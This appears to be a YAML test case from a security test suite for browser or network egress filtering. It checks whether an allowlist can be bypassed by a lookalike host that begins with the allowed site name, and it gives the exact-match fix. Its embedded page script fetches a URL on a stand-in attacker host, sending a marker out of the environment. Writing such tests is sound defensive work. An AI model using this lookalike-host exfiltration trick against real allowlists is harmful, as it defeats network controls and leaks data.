id: browser/lookalike-host
kind: hostile
purpose: Uses a name of the attacker's that starts with the allowed one.
severity: high
references: [T1041, CWE-187]
success: { arrived: attacker-web }
fix: Match the parsed host and port against the allowlist exactly, and refuse all else.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => fetch("http://{{site.name}}.{{attacker-web.name}}/{{mark}}", { mode: "no-cors" }));
    </script>
